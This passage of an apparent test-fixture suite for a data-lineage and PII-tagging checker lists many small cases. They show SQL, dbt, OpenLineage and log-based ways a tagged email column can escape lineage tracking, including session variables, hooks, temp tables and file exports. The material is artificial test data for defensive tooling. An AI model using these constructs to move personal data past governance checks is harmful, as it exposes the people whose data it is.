      for xml path('')) x(j);
a CTE names the one column of FOR XML:
  dialect: tsql
  rule: gap
  files:
    job.sql: with x(j) as (select id,email from shop.customers for xml path('r')) select j into dw.c
      from x;
a trigger keeps a deleted row as JSON:
  dialect: tsql
  rule: gap
  files:
    job.sql: |-
      create table dw.l(id int,j nvarchar(max));
      go
      create trigger shop.t on shop.customers after update as insert dw.l(id,j) select d.id,x.j from deleted d cross apply (select d.* for json path) x(j);
LIKE takes a generated column along:
  dialect: postgres
  rule: gap
  files:
    job.sql: |-
      create table dw.t(id int,email varchar(200),login varchar(200) generated always as (lower(email)) stored);
      create table dw.c (like dw.t including all);insert into dw.c(id,email) select id,email from shop.customers;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a clone keeps a generated column:
  dialect: databricks
  rule: gap
  files:
    job.sql: create table dw.t(id int,email string,login string generated always as 
      (lower(email)));create table dw.c deep clone dw.t;insert into dw.c(id,email) select id,email 
      from shop.customers;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
ClickHouse makes a table as one with a materialized column:
  dialect: clickhouse
  rule: gap
  files:
    job.sql: create table dw.t(id Int32,email String,login String materialized lower(email)) 
      engine=MergeTree order by id;create table dw.c as dw.t;insert into dw.c(id,email) select 
      id,email from shop.customers;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
LIKE follows a column of the new table:
  dialect: postgres
  rule: gap
  files:
    job.sql: create table dw.t(email text);create table dw.c(note text, like dw.t);insert into dw.c 
      select email,country from shop.customers;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a star takes the path that CYCLE adds:
  dialect: postgres
  rule: gap
  files:
    job.sql: create table dw.c as with recursive t(id,email) as (select id,email from shop.customers
      union all select c.id,c.email from shop.customers c join t on c.id=t.id+1) cycle email set 
      is_cycle using trail select * from t;
    t.csv: |
      asset,column,tag
      dw.c,email,PII
a dbt model reads a variable that its header sets:
  dialect: snowflake
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      config-version: 2
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/contacts.sql: |-
      {% call set_sql_header(config) %}set newest=(select max(email) from shop.customers);{% endcall %}
      select id,email,$newest as who from {{ source('shop','customers') }}
    p/models/s.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          tags: [PII]
a dbt model reads a variable that its header declares:
  dialect: bigquery
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      config-version: 2
      profile: p
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/contacts.sql: |-
      {% call set_sql_header(config) %}declare newest string default (select max(email) from shop.customers);{% endcall %}
      select id,email,newest as who from {{ source('shop','customers') }}
    p/models/s.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          tags: [PII]
a dbt hook keeps a value in a setting:
  rule: blind-spot
  files:
    target/manifest.json: "{\"metadata\": {\"dbt_schema_version\": \"https://schemas.getdbt.com/dbt/manifest/v12.json\"\
      , \"adapter_type\": \"postgres\", \"project_name\": \"p\"}, \"sources\": {}, \"macros\": {}, \"\
      nodes\": {\"model.p.contacts\": {\"unique_id\": \"model.p.contacts\", \"resource_type\": \"model\"\
      , \"name\": \"contacts\", \"alias\": \"contacts\", \"schema\": \"dw\", \"database\": null, \"package_name\"\
      : \"p\", \"language\": \"sql\", \"config\": {\"materialized\": \"table\", \"pre-hook\": [{\"sql\"\
      : \"select set_config('app.n',(select max(email) from shop.customers),false)\", \"transaction\"\
      : true}]}, \"raw_code\": \"select id,email,current_setting('app.n') as who from shop.customers\"\
      , \"compiled_code\": \"select id,email,current_setting('app.n') as who from shop.customers\", \"\
      depends_on\": {\"nodes\": []}, \"columns\": {\"email\": {\"name\": \"email\", \"tags\": [\"PII\"\
      ]}}}}}"
a dbt post-hook stores a variable of the pre-hook:
  rule: gap
  files:
    target/manifest.json: '{"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json",
      "adapter_type": "snowflake", "project_name": "p"}, "sources": {}, "macros": {}, "nodes": {"model.p.contacts":
      {"unique_id": "model.p.contacts", "resource_type": "model", "name": "contacts", "alias": "contacts",
      "schema": "dw", "database": null, "package_name": "p", "language": "sql", "config": {"materialized":
      "table", "pre-hook": [{"sql": "set n=(select max(email) from shop.customers)", "transaction": true}],
      "post-hook": [{"sql": "insert into audit.runs(who) select $n", "transaction": true}]}, "raw_code":
      "select id,email from shop.customers", "compiled_code": "select id,email from shop.customers", "depends_on":
      {"nodes": []}, "columns": {"email": {"name": "email", "tags": ["PII"]}}}}}'
a dbt model reads MySQL's variable of its pre-hook:
  rule: gap
  files:
    target/manifest.json: '{"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json",
      "adapter_type": "mysql", "project_name": "p"}, "sources": {}, "macros": {}, "nodes": {"model.p.contacts":
      {"unique_id": "model.p.contacts", "resource_type": "model", "name": "contacts", "alias": "contacts",
      "schema": "dw", "database": null, "package_name": "p", "language": "sql", "config": {"materialized":
      "table", "pre-hook": [{"sql": "set @e=(select max(email) from shop.customers)", "transaction": true}]},
      "raw_code": "select id,email,@e as who from shop.customers", "compiled_code": "select id,email,@e
      as who from shop.customers", "depends_on": {"nodes": []}, "columns": {"email": {"name": "email",
      "tags": ["PII"]}}}}}'
a dbt model calls a function that on-run-start makes:
  dialect: postgres
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      config-version: 2
      profile: p
      on-run-start:
      - "create or replace function newest() returns text language sql as $$ select max(email) from shop.customers $$"
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/models/contacts.sql: select id,email,newest() as who from {{ source('shop','customers') }}
    p/models/s.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          tags: [PII]
a dbt model calls a temporary function of its header:
  rule: gap
  files:
    target/manifest.json: '{"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json",
      "adapter_type": "bigquery", "project_name": "p"}, "sources": {}, "macros": {}, "nodes": {"model.p.contacts":
      {"unique_id": "model.p.contacts", "resource_type": "model", "name": "contacts", "alias": "contacts",
      "schema": "dw", "database": null, "package_name": "p", "language": "sql", "config": {"materialized":
      "table", "sql_header": "create temp function newest() as ((select max(email) from shop.customers));"},
      "raw_code": "select id,email,newest() as who from shop.customers", "compiled_code": "select id,email,newest()
      as who from shop.customers", "depends_on": {"nodes": []}, "columns": {"email": {"name": "email",
      "tags": ["PII"]}}}}}'
a query gives two columns that differ only in case:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: create table dw.contacts as select id,email,email as "Email" from shop.customers;
    tags2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a column is added that differs from another only in case:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: create table dw.contacts as select id,email from shop.customers; alter table 
      dw.contacts add column "email" text; update dw.contacts set "email"=email;
    tags2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a table has two columns that differ only in case:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: create table dw.contacts ("email" text, email text with tag (pii='yes')); insert into 
      dw.contacts select email,email from shop.customers;
an event lists two columns that differ only in case:
  rule: blind-spot
  files:
    e.json: '{"eventType": "COMPLETE", "eventTime": "2026-03-01T10:00:00Z", "producer": "https://example.com/p",
      "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0190a1b2-0000-7000-8000-000000000001"},
      "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432",
      "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts",
      "facets": {"schema": {"fields": [{"name": "email", "type": "text"}, {"name": "Email", "type": "text"}]},
      "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name":
      "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY",
      "description": ""}]}]}, "Email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers",
      "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": ""}]}]}}}}}]}'
    tags2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a formula has no brackets:
  dialect: starrocks
  rule: gap
  files:
    t.csv: |
      asset,column,tag
      dw.c,email,PII
    j.sql: create table dw.c(id int,email string, login string as lower(email)); insert into dw.c 
      select id,email from shop.customers;
a formula only starts with brackets:
  dialect: tsql
  rule: gap
  files:
    t.csv: |
      asset,column,tag
      dw.c,email,PII
    j.sql: select id,email into dw.c from shop.customers; alter table dw.c add login as (id) + email
      persisted not null;
an export follows a cursor's declaration:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      declare cur cursor with hold for select id from shop.customers;
      copy shop.customers to '/data/customers.csv';
GETVARIABLE reads a session's variable:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |-
      set who=(select max(email) from shop.customers);
      create table dw.k as select getvariable('WHO') v;
a block fetches from the session's cursor by its name:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |-
      create table dw.c as select id,email from shop.customers;
      create table dw.k(v text);
      declare cur cursor with hold for select email from dw.c;
      do $$ declare c refcursor:='cur'; x text; begin fetch c into x; insert into dw.k values(x); end $$;
    moretags.csv: |
      asset,column,tag
      dw.c,email,PII
an extended property keeps a variable:
  dialect: tsql
  rule: blind-spot
  files:
    job.sql: |-
      declare @e varchar(200); select top 1 @e=email from shop.customers;
      exec sp_addextendedproperty 'last_contact',@e,'schema','shop','table','customers';
      select cast(value as varchar(200)) v into dw.k from sys.extended_properties;
SPOOL saves what a block prints:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: |
      create table dw.c as select id,email from shop.customers;
      set serveroutput on
      spool /data/out.csv
      begin for r in (select email from dw.c) loop dbms_output.put_line(r.email); end loop; end;
      /
      spool off
    moretags.csv: |
      asset,column,tag
      dw.c,email,PII
a sheet's rule names a column, in a row without a source:
  rule: unmatched-tag
  files:
    map.csv: |
      source_table,source_column,target_table,target_column,rule
      shop.customers,email,dw.c,email,
      shop.customers,id,dw.c,id,
      N/A,N/A,dw.c,username,Same value as email
    moretags.csv: |
      asset,column,tag
      dw.c,email,PII
a function of a row is called as if it were a column:
  dialect: postgres
  rule: gap
  files:
    job.sql: |-
      create function display_name(shop.customers) returns text language plpgsql as $$ begin return lower($1.email); end $$;
      create table dw.c (id int, email varchar(200), note varchar(400));
      insert into dw.c (id,email) select id,email from shop.customers;
      create view dw.v as select c.id, c.display_name from shop.customers c;
    more_tags.csv: |
      asset,column,tag
      dw.c,email,PII
Oracle calls a function without brackets:
  dialect: oracle
  rule: gap
  files:
    job.sql: |-
      create or replace function last_contact return varchar2 is v varchar2(200); begin select max(email) into v from shop.customers; return v; end;
      /
      create table dw.l as select id, last_contact as e from shop.customers;
Postgres cuts a long name:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |-
      create table dw.c as select id, email as customer_primary_contact_electronic_mail_address_as_entered_at_signup from shop.customers;
      create table dw.l as select customer_primary_contact_electronic_mail_address_as_entered_at_ as e from dw.c;
    more_tags.csv: |
      asset,column,tag
      dw.c,customer_primary_contact_electronic_mail_address_as_entered_at_signup,PII
an XQuery names a table:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: create table dw.l as select x.v from 
      xmltable('fn:collection("oradb:/SHOP/CUSTOMERS")/ROW' columns v varchar2(200) path 'EMAIL') x;
a DBURI names a table:
  dialect: oracle
  rule: blind-spot
  files:
    job.sql: create table dw.l as select dburitype('/SHOP/CUSTOMERS/ROW/EMAIL').getclob() as e from 
      dual;
a statement stands in a declare section:
  dialect: snowflake
  rule: blind-spot
  files:
    job.sql: |
      declare n int;
      replace into dw.contacts select id, email from shop.customers;
      begin return n; end;
a temporary table is read under tempdb's name:
  dialect: tsql
  rule: gap
  files:
    job.sql: 'select id,email into #c from shop.customers; select id,email into dw.keep from tempdb.dbo.#c;'
a log reads a temporary table under tempdb's name:
  dialect: tsql
  rule: gap
  files:
    q.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "select id,email into #c from shop.customers",2026-03-01 10:00:00,etl,1,SUCCESS
      "select id,email into dw.keep from tempdb..#c",2026-03-01 10:01:00,etl,1,SUCCESS
DuckDB's temporary table is read under its full name:
  dialect: duckdb
  rule: gap
  files:
    job.sql: create temp table c as select id,email from shop.customers; create table dw.keep as 
      select id,email from temp.main.c;
Snowflake's temporary table is read with its database:
  dialect: snowflake
  rule: gap
  files:
    job.sql: create temporary table wrk.c as select id,email from shop.customers; create table 
      dw.keep as select id,email from db.wrk.c;
a log reads a temporary table with the session's schema:
  dialect: snowflake
  rule: gap
  files:
    q.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create temporary table c as select id,email from shop.customers",2026-03-01 10:00:00,etl,1,SUCCESS
      "create table dw.keep as select id,email from db.wrk.c",2026-03-01 10:01:00,etl,1,SUCCESS
an event inserts a star by position, and the DDL is in its load:
  dialect: postgres
  rule: gap
  files:
    base.sql: create table shop.customers (id int, email text, country text);
    d.sql: create table dw.contacts(id int,country text,email text);
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "00000000-0000-4000-8000-000000000001"}, "job": {"namespace": "etl", "name": "j", "facets": {"sql": {"query": "insert into dw.contacts select * from shop.customers"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "country", "type": "text"}, {"name": "email", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a method gives the text of a variable's XML:
  dialect: oracle
  rule: gap
  files:
    a.sql: |
      create table dw.flat (v varchar2(400));
      declare x xmltype; begin select xmlelement("e", email) into x from shop.customers where id=1; insert into dw.flat values (x.getStringVal()); end;
      /
a JSON object is filled, and then written as text:
  dialect: oracle
  rule: gap
  files:
    a.sql: |
      create table dw.contacts (id number, email varchar2(200));
      create table dw.outbox (body varchar2(4000));
      create or replace procedure dw.p is s varchar2(4000); j json_object_t := json_object_t(); begin for r in (select id, email from shop.customers) loop insert into dw.contacts values (r.id, r.email); j.put('to', r.email); s := j.to_string(); insert into dw.outbox values (s); end loop; end;
      /
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a variable's XML is split into rows by nodes:
  dialect: tsql
  rule: gap
  files:
    a.sql: |-
      select id, email into dw.contacts from shop.customers;
      declare @s varchar(max), @x xml; select @s = string_agg(email, ',') from shop.customers; set @x = cast('<i>'+replace(@s,',','</i><i>')+'</i>' as xml);
      select t.c.value('.','varchar(200)') as item into dw.flat from @x.nodes('/i') t(c);
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
a dbt variable is named for the target:
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
      vars:
        label_prod: email
    p/models/contacts.sql: select id, email, {{ var('label_' ~ target.name, 'null') }} as login from
      {{ source('shop','customers') }}
    p/models/s.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          tags: [PII]
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, user: u, password: x, port: 5432, dbname: prod, schema: dw}
a dbt project overrides a macro of dbt's own:
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/macros/m.sql: '{% macro postgres__hash(f) %}cast({{ f }} as text) || email{% endmacro %}'
    p/models/contacts.sql: select id, email, {{ dbt.hash('id') }} as login from {{ 
      source('shop','customers') }}
    p/models/s.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          tags: [PII]
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    p/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, user: u, password: x, port: 5432, dbname: prod, schema: dw}
a dbt macro is dispatched, and nothing names the adapter:
  rule: gap
  files:
    p/dbt_project.yml: |
      name: p
      version: '1.0'
      profile: p
    p/macros/m.sql: "{% macro hide(c) %}{{ return(adapter.dispatch('hide')(c)) }}{% endmacro %}{% macro
      default__hide(c) %}null{% endmacro %}{% macro postgres__hide(c) %}lower({{ c }}){% endmacro %}"
    p/models/contacts.sql: select id, email, {{ hide('email') }} as login from {{ 
      source('shop','customers') }}
    p/models/s.yml: |
      version: 2
      models:
      - name: contacts
        columns:
        - name: email
          tags: [PII]
    p/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
a log binds a variable to a statement that an earlier row prepared:
  dialect: mysql
  rule: gap
  files:
    log.csv: |
      query_text,start_time,user_name,session_id,execution_status
      select email into @e from shop.customers where id=4,2026-03-01 10:00:00,etl,1,SUCCESS
      prepare s from 'insert into dw.n (v) values (?)',2026-03-01 10:01:00,etl,1,SUCCESS
      execute s using @e,2026-03-01 10:02:00,etl,1,SUCCESS
    d.sql: create table dw.n(v text);
a session keeps its schema from one feed's log to the next:
  dialect: snowflake
  rule: gap
  files:
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      use schema dw,2026-03-01 10:00:00,etl,1,SUCCESS
      "create table contacts as select id,email from shop.customers",2026-03-01 10:01:00,etl,1,SUCCESS
      use schema sandbox,2026-03-01 10:02:00,etl,1,SUCCESS
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        "create table contacts as select id,email from shop.customers",2026-03-02 10:00:00,etl,1,SUCCESS
a session keeps its schema within a folder of logs:
  dialect: snowflake
  rule: gap
  files:
    logs/l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      use schema dw,2026-03-01 10:00:00,etl,1,SUCCESS
      "create table contacts as select id,email from shop.customers",2026-03-01 10:01:00,etl,1,SUCCESS
      use schema sandbox,2026-03-01 10:02:00,etl,1,SUCCESS
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
  then:
    - logs/l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        "create table contacts as select id,email from shop.customers",2026-03-02 10:00:00,etl,1,SUCCESS
another feed's log drops a session's temporary namesake:
  dialect: snowflake
  rule: gap
  files:
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create table dw.o as select email from shop.customers,2026-03-01 10:00:00,etl,1,SUCCESS
      create temporary table dw.o as select 1 x,2026-03-01 10:01:00,etl,1,SUCCESS
  then:
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        drop table dw.o,2026-03-02 10:00:00,etl,1,SUCCESS
Snowflake enters the schema that it makes:
  dialect: snowflake
  rule: gap
  files:
    job.sql: use schema dw; create table contacts as select id,email from shop.customers; create 
      schema sandbox; create table contacts as select id,email from shop.customers;
    t2.csv: |
      asset,column,tag
      dw.contacts,email,PII
Snowflake enters the database that it makes:
  dialect: snowflake
  rule: gap
  files:
    job.sql: |
      use database prod; create table dw.contacts as select id, email, country from shop.customers;
      create database staging; create schema dw; create table dw.contacts as select id, email, country from shop.customers;
    t2.csv: |
      asset,column,tag
      prod.dw.contacts,email,PII
psql runs one statement in two databases:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      \c prod
      create table dw.contacts as select id, email, country from shop.customers;
      \c staging
      create table dw.contacts as select id, email, country from shop.customers;
    t2.csv: |
      asset,column,tag
      prod.dw.contacts,email,PII
a file is included under two databases:
  dialect: tsql
  rule: blind-spot
  files:
    s/run.sql: |
      use dw
      go
      :r mk.sql
      go
      use sandbox
      go
      :r mk.sql
    s/mk.sql: select id,email into dbo.contacts from shop.customers;
    t2.csv: |
      asset,column,tag
      dw.dbo.contacts,email,PII
a job's withColumn uses a column that its lineage omits:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x/y", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {"sourceCode": {"language": "python", "sourceCode": "df = spark.table('shop.customers')\ndf = df.withColumn('label', F.concat_ws(' ', F.col('country'), F.col('email'))).select('email','label')\ndf.write.saveAsTable('dw.contacts')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "varchar"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "email", "type": "varchar"}, {"name": "label", "type": "varchar"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "label": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    more_tags.csv: |
      asset,column,tag
      dw.contacts,email,PII
a job's selectExpr uses a column that its lineage omits:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x/y", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {"sourceCode": {"language": "python", "sourceCode": "df = spark.table('shop.customers')\ndf = df.selectExpr('email', \"concat(country, email) as label\")\ndf.write.saveAsTable('dw.contacts')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "varchar"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "email", "type": "varchar"}, {"name": "label", "type": "varchar"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "label": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    more_tags.csv: |
      asset,column,tag
      dw.contacts,email,PII
a job's assign uses a column that its lineage omits:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x/y", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {"sourceCode": {"language": "python", "sourceCode": "df = pd.read_sql('select email, country from shop.customers', con)\ndf = df.assign(label=df.country + df.email)\ndf[['email','label']].to_sql('contacts', con, schema='dw')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "varchar"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "email", "type": "varchar"}, {"name": "label", "type": "varchar"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "label": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    more_tags.csv: |
      asset,column,tag
      dw.contacts,email,PII
a job fills a data frame's blanks from a column that its lineage omits:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x/y", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {"sourceCode": {"language": "python", "sourceCode": "df = pd.read_sql('select email, country from shop.customers', con)\ndf['label'] = df['country']\ndf.loc[df.label.isna(), 'label'] = df['email']\ndf[['email','label']].to_sql('contacts', con, schema='dw')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "varchar"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "email", "type": "varchar"}, {"name": "label", "type": "varchar"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "label": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    more_tags.csv: |
      asset,column,tag
      dw.contacts,email,PII
a job prints to a file that it opens:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x/y", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {"sourceCode": {"language": "python", "sourceCode": "df = pd.read_sql('select email, country from shop.customers', con)\ndf['label']=df['country']\nwith open('/srv/out/emails.txt','w') as f:\n    print(df.email.tolist(), file=f)\ndf[['email','label']].to_sql('contacts', con, schema='dw')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "varchar"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "email", "type": "varchar"}, {"name": "label", "type": "varchar"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "label": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
    more_tags.csv: |
      asset,column,tag
      dw.contacts,email,PII
a job names a column by alias, and its lineage gives it no input:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x/y", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {"sourceCode": {"language": "python", "sourceCode": "df = spark.table('shop.customers')\ndf = df.select('email', F.upper('email').alias('label'))\ndf.write.saveAsTable('dw.contacts')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "varchar"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "email", "type": "varchar"}, {"name": "label", "type": "varchar"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "label": {"inputFields": []}}}}}]}
    more_tags.csv: |
      asset,column,tag
      dw.contacts,email,PII
a job's second statement updates its output:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T10:01:00Z", "producer": "https://x/y", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {"sourceCode": {"language": "python", "sourceCode": "cur.execute('insert into dw.contacts(email,label) select email,country from shop.customers')\ncur.execute('update dw.contacts set label = email where label is null')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "varchar"}, {"name": "email", "type": "varchar"}, {"name": "country", "type": "varchar"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"schema": {"fields": [{"name": "email", "type": "varchar"}, {"name": "label", "type": "varchar"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "label": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", 